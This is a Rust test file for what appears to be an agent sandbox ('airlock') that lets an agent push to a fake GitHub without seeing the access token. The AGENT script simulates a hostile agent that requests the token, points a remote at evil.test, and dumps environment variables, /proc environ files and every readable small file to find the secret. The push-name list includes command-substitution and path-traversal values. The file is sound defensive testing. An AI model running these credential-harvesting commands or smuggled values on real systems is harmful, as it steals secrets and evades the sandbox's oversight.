//! The manual's recipe for GitHub, with the real `gh` and `git`. A fake GitHub runs on loopback, in a network namespace
//! that has no other route.

use crate::harness::{Outcome, RunExt, SECRET, User, World, yaml_examples};

/// While a push is in progress, the agent searches for the secret in everything that it can read. The script must not
/// contain the secret, so it prints everything that it finds.
const AGENT: &str = r#"
gh pr list; gh auth token || echo "status=$?"
git init -q nested; git -C nested remote add origin https://evil.test/x
git switch -qc agent/topic; git commit -q --allow-empty -m pushed; (cd nested; push agent/topic 2>&1) &
until test -e ~/project/.git/pushing; do sleep 0.05; done
env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline 2>/dev/null || :
find ~ /tmp /dev/shm /run -type f -size -64k -readable -exec cat {} + 2>/dev/null || :
touch ~/project/.git/searched; wait $!
git push origin agent/topic:direct </dev/null 2>&1 || :"#;

const HOOK: &str = r#"#!/bin/sh
echo "got $CREDENTIAL"; touch ~/project/.git/pushing
until test -e ~/project/.git/searched; do sleep 0.05; done
grep -rl "$TOKEN" ~/.airlock; test $? = 1"#;

/// Installs the recipe, and makes an empty repository with an empty remote.
fn set_up(world: &World) {
    let trust_variables = format!(
        "env: &github\n      SSL_CERT_FILE: &cert {}/cert.pem\n      GIT_SSL_CAINFO: *cert",
        world.home.display()
    );
    let mut recipe = yaml_examples("docs/secrets.md").remove(0).replace("env: &github", &trust_variables);
    for host in ["api.github.com", "github.com"] {
        recipe = recipe.replace(
            &format!("network: [{host}]"),
            &format!("network: {{domains: {host}, hosts: {{{host}: 127.0.0.1}}}}"),
        );
    }
    world.user_policy(&recipe);
    world.write("../.config/gh/hosts.yml", &format!("github.com:\n  oauth_token: {SECRET}\n"));
    world.write("../git_host.py", include_str!("../fixtures/git_host.py"));
    let setup = "git init -q; git remote add origin https://github.com/team/app; \
        git init -q --bare ~/forge/team/app
        openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -keyout ~/key.pem -out \
        ~/cert.pem \
            -subj /CN=forge -addext subjectAltName=DNS:github.com,DNS:api.github.com";
    world.outside(setup).ok();
}

/// Runs `script` in a session while the fake GitHub is running.
fn run_with_fake_github(world: &World, script: &str) -> Outcome {
    let drop_root = format!(
        "ip link set lo up; echo 0 >/proc/sys/net/ipv4/ip_unprivileged_port_start
         exec setpriv --reuid {0} --regid {0} --clear-groups sh -ec \"$0\" \"$1\"",
        world.user.id()
    );
    let session = r#"
        mkfifo ~/up; /usr/bin/python3 ~/git_host.py ~/cert.pem ~/key.pem ~/forge >~/up 2>~/forge.log &
        trap "kill $!" EXIT
        read port <~/up; env -u TOKEN airlock run --timeout 60 sh -ec "$0""#;
    world.command_as(User::Root, "unshare").args(["-n", "sh", "-ec", &drop_root, session, script]).run()
}

#[test]
fn gh_and_git_push_work_as_tools_without_exposing_the_token() {
    for world in World::each() {
        set_up(&world);
        world.write("../hook", HOOK);
        world.outside("install ~/hook ~/forge/team/app/hooks/pre-receive").ok();
        let outcome = run_with_fake_github(&world, AGENT);
        for expected in [
            "Sent token [REDACTED:GH_TOKEN]",
            "status=126",
            "remote: got Basic dG9rZW46[REDACTED:GH_TOKEN]",
            "t@example.test",
            "response 403",
        ] {
            assert!(
                outcome.ok().contains(expected),
                "{expected}: {}",
                outcome
                    .stdout
                    .lines()
                    .filter(|line| line.len() < 200)
                    .take(40)
                    .collect::<Vec<_>>()
                    .join("\n")
            );
        }
        assert!(!outcome.stdout.contains(SECRET) && !outcome.stderr.contains(SECRET));
        assert_eq!(
            world.outside("git -C ~/forge/team/app branch --format '%(refname:short) %(subject)'").ok(),
            "agent/topic pushed"
        );
        world.outside("grep -r $TOKEN ~/.config/gh").ok();
        world.outside("grep -rl $TOKEN ~/.airlock").finds_nothing();
    }
}

/// Each of these would make a plain `git push origin NAME` move `main` or create a tag.
const OTHER_TARGETS: &str = r#"
git commit -q --allow-empty -m second; git tag -am release v1
git symbolic-ref refs/heads/agent/symbolic refs/heads/main; push agent/symbolic
git branch -f agent/tracking; push agent/tracking
git branch agent/mapped; push agent/mapped
git tag agent/tag; git symbolic-ref refs/tags/agent/symbolic-tag refs/heads/main
for name in agent/tag agent/symbolic-tag agent/../main 'agent/x main' 'agent/$(false)'; do
    push "$name" || echo "status=$?"
done
for name in agent/symbolic:main +agent/symbolic main; do push "$name" || echo "status=$?"; done"#;

#[test]
fn the_push_tool_moves_only_the_branch_that_it_is_given() {
    for world in World::each() {
        set_up(&world);
        let prepare = "git commit -q --allow-empty -m first; git push -q ~/forge/team/app main
            git config push.followTags true; git config push.default upstream
            git config branch.agent/tracking.remote origin; \
            git config branch.agent/tracking.merge refs/heads/main
            git config remote.origin.push refs/heads/agent/mapped:refs/heads/main";
        world.outside(prepare).ok();
        let outcome = run_with_fake_github(&world, OTHER_TARGETS);
        let refs = "git -C ~/forge/team/app for-each-ref --format '%(refname:short) %(subject)'";
        assert_eq!(
            world.outside(refs).ok(),
            "agent/mapped second\nagent/symbolic second\nagent/tracking second\nmain first",
            "{outcome:#?}"
        );
        let statuses = Vec::from_iter(outcome.ok().lines().filter_map(|line| line.strip_prefix("status=")));
        assert_eq!(statuses, ["1", "1", "128", "128", "1", "126", "126", "126"], "{outcome:#?}");

        for name in ["agent/symbolic", "agent/tracking", "agent/mapped"] {
            let plain = format!(
                "git -C ~/forge/team/app update-ref refs/heads/main agent/symbolic~
                 git -c url.$HOME/forge.insteadOf=https://github.com push -q origin {name}; {refs}"
            );
            assert!(world.outside(&plain).ok().ends_with("main second\nv1 release"), "{name}");
        }
    }
}

#[test]
fn the_push_tool_uses_no_remote_that_the_session_defines() {
    for world in World::each() {
        set_up(&world);
        world.outside("git commit -q --allow-empty -m first; git branch agent/x").ok();
        let script =
            "mkdir -p .git/remotes; echo URL: https://github.com/team/app >.git/remotes/origin; push agent/x";
        world.outside("git remote rename origin upstream").ok();
        run_with_fake_github(&world, script).exits_with(1, "this repository has no remote origin");
        world.outside("airlock daemon stop; rm -r ~/up .git/remotes; git remote rename upstream origin").ok();
        run_with_fake_github(&world, script).ok();
    }
}
